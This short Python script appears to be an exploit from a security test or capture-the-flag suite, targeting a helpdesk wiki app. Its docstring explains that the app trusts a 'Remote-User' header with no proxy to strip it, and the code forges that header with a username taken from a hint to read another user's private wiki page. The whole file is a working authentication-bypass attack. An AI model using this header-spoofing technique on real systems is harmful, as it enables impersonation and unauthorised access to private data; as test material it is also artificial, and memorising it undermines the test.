"""A header that only a proxy should set names the user, and there is no proxy to remove it."""

import json
import sys

from helpdesk import User

told = json.load(sys.stdin)
attacker = User(told["host"], told["port"])
attacker.http.headers["Remote-User"] = told["hint"].split("/")[1]
print(attacker.get(f"/wiki/{told['hint']}", format="txt").text)
